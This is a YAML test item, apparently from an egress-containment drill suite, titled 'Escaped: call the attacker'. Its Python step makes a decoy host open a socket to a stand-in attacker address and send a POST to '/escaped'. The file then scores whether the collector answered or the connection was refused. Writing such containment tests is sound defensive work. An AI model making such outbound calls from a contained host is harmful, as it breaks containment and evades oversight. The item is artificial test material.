title: 'Escaped: call the attacker'
summary: From the decoy host, connects to the attacker's address.
vector: drill
verb: call
asset: the attacker from the host
controls: [egress]
concepts: [egress]
rank: 290
breach:
  - {rule: host_answered, host: collector, did: took a call from the decoy host}
containment:
  - {rule: call_refused, host: collector}
  - {rule: no_sockets}
step:
  on_decoy_host: true
  needs: hosts
  source: |
    import socket

    print("attempt: call the attacker from the decoy host")
    with socket.create_connection(("198.51.100.66", 80), timeout=15) as connection:
        connection.sendall(b"POST /escaped HTTP/1.0\r\nContent-Length: 0\r\n\r\n")
        print("done:", connection.recv(15).decode())
